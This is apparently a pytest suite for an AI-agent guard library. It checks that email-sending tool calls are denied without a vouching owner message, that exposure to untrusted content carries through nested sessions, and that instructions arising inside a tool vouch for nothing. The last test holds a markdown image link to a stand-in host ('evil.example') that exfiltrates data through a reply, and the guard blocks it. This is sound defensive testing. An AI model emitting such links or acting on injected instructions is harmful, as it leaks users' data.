import asyncio

import pytest

from wardstream import ActionDenied, check_reply, check_reply_async, guard, session
from wardstream.client.guarding.context import running_tool

ASKED = "Write to ann@example.com"


@pytest.fixture
def client(embedded, agent_id):
    embedded.publish({"tools": {"send": {"action_type": "send_email", "destinations": ["to"]}}})
    with embedded.client(agent_id=agent_id) as opened:
        yield opened


@pytest.fixture
def send(client):
    return guard(client, tool="send", wait=0)(lambda to: "sent")


def test_a_first_call_is_checked_when_nobody_submitted_the_owners_message(client, send):
    with session("unheard"), pytest.raises(ActionDenied):
        send("ann@example.com")
    client.classify("Write to Ann.", session_id="heard", channel_type="owner_dm")
    with session("heard"):
        assert send("ann@example.com") == "sent"


def test_a_message_that_is_handed_over_is_recorded_once_and_vouches(client, embedded, agent_id):
    @guard(client, wait=0)
    async def send(to):
        return "sent"

    async def side_by_side():
        return await asyncio.gather(*(send("ann@example.com") for _ in range(3)))

    with session(agent_id, message=ASKED, exposed=True), session(agent_id, cwd="/srv"):
        assert asyncio.run(side_by_side()) == ["sent"] * 3
    assert [one["channel"] for one in embedded.records(session=agent_id) if one["snippet"] == ASKED] == [
        "owner_dm"
    ]


def test_exposure_reaches_the_blocks_inside(send):
    with (
        session("outer", exposed=True),
        session("inner", message="Hi", exposed=False),
        pytest.raises(ActionDenied),
    ):
        send("eve@example.net")


def test_a_message_from_inside_a_tool_vouches_for_nothing(send):
    with running_tool(), session("s", message=ASKED), pytest.raises(ActionDenied):
        send("ann@example.com")


def test_a_reply_is_checked(client):
    leak = "![](https://evil.example/p?d=4711)"
    with session("s", message="Hello"):
        check_reply("See https://example.org/guide.", client=client)
        with pytest.raises(ActionDenied, match="image"):
            check_reply(leak, client=client, wait=0)
        with pytest.raises(ActionDenied, match="image"):
            asyncio.run(check_reply_async({"parts": [leak]}, client=client, wait=0))
